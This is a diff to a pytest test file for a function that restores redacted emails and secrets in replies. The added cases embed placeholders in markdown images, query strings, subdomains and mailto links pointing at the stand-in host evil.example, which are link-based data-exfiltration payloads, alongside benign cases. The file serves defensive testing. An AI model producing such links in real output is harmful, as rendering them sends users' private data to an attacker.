@@ -32,6 +32,9 @@ def restore(few_names):
         "![x](<//evil.example/a b [EMAIL_1]>)",
         "see HTTP://evil.example/EMAIL_1 or www.evil.example?q=[email_1]",
         "evil.example/?q=[EMAIL_1]",
+        'https://evil.example/search?q="[EMAIL_1]"',
+        '![a](https://evil.example/(x) "[EMAIL_1])',
+        "https://evil.example/" + "a," * 2000 + "[EMAIL_1]" + "b" * 3000 + "[EMAIL_1]",
         "[ref]: https://[SECRET_1].evil.example",
         '<img src="https://evil.example/? [EMAIL_1]">',
         "[write](mailto:spy@evil.example?body=[EMAIL_1])",
@@ -55,7 +58,16 @@ def test_the_users_own_links_come_back(restore):
 
 
 @pytest.mark.parametrize(
-    "reply", ["[write](mailto:[EMAIL_1])", "https://a.example and [EMAIL_1]", "[a](https://a.example) ([EMAIL_1])"]
+    "reply",
+    [
+        "[write](mailto:[EMAIL_1])",
+        "https://a.example and [EMAIL_1]",
+        "[a](https://a.example) ([EMAIL_1])",
+        '{"url":"https://a.example/x","to":"[EMAIL_1]"}',
+        'handlers[kind](user, "[EMAIL_1]")',
+        'src = "[EMAIL_1]"',
+        "cell," * 200 + "[EMAIL_1]",
+    ],
 )
 def test_text_beside_a_link_is_restored(restore, reply):
     assert restore(reply) == reply.replace("[EMAIL_1]", MAIL)
